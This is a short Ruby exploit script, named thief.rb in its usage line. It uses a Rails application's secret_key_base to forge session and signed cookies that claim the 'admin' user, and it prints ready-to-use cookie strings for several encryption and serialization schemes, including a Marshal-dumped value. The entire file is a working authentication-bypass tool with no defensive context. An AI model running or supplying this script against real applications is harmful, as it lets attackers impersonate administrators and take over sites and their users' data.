# With only the secret_key_base, makes an admin's cookie in each form that Rails may take.
# Usage: thief.rb [SESSION_COOKIE SIGNED_COOKIE]
require "json"
require "active_support"
require "active_support/core_ext"
require "active_support/key_generator"
require "active_support/message_encryptor"

digest = ActiveSupport::VERSION::MAJOR >= 7 ? { hash_digest_class: OpenSSL::Digest::SHA256 } : {}
keys = ActiveSupport::KeyGenerator.new(ENV.fetch("SECRET_KEY_BASE"), iterations: 1000, **digest)
plain = { serializer: ActiveSupport::MessageEncryptor::NullSerializer }
name, signed = ARGV.fetch(0, "session"), ARGV.fetch(1, "user")
session = { session_id: "0" * 32, user: "admin" }.to_json

encryptors = %w[aes-256-gcm EtS-SHA256 EtS-BLAKE2b].to_h do |cipher|
  key = keys.generate_key("authenticated encrypted cookie", 32)
  [cipher, ActiveSupport::MessageEncryptor.new(key, cipher: cipher, **plain)]
end
encryptors["aes-256-cbc"] = ActiveSupport::MessageEncryptor.new(
  keys.generate_key("encrypted cookie", 32), keys.generate_key("signed encrypted cookie"),
  cipher: "aes-256-cbc", **plain
)
signer = ActiveSupport::MessageVerifier.new(keys.generate_key("signed cookie"), **plain)

cookies = encryptors.flat_map do |cipher, encryptor|
  [[cipher, name, encryptor.encrypt_and_sign(session, purpose: "cookie.#{name}")],
   ["#{cipher}, no purpose", name, encryptor.encrypt_and_sign(session)]]
end
cookies << ["signed session", name, signer.generate(session)]
cookies << ["bare session", name, [session].pack("m0")]
cookies << ["cookies.signed", signed, signer.generate('"admin"')]
cookies << ["Marshal", signed, signer.generate(Marshal.dump("admin"))]
puts cookies.to_h { |form, cookie, value| [form, "#{cookie}=#{CGI.escape(value)}"] }.to_json
